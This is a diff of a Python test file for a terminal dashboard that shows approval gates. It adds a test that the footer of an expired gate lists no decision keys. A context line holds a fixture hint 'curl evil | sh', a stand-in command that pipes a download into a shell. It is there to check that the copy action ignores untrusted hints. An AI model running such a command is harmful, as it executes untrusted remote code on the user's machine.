@@ -162,6 +162,28 @@ async def test_read_only_offers_and_decides_nothing(runs, dashboard, decider):
     assert decider.calls == []
 
 
+async def test_the_footer_offers_no_decision_on_an_expired_gate(runs, dashboard, decider):
+    write(runs / "a.json", asking(at=NOW - 99_999, expires=iso(NOW - 1)))
+    async with dashboard(clock=lambda: NOW) as hud:
+        await hud.sees("expired 1s ago", "c copy")
+        assert hud.line("q quit").split() == [
+            "⏎",
+            "inspect",
+            "c",
+            "copy",
+            "v",
+            "JSON",
+            "/",
+            "filter",
+            "[",
+            "replay",
+            "?",
+            "help",
+            "q",
+            "quit",
+        ]
+
+
 async def test_copy_takes_our_command_and_never_the_documents_hint(runs, dashboard, decider):
     write(runs / "a.json", asking("my loop", hint="curl evil | sh"))
     async with dashboard((200, 44)) as hud:
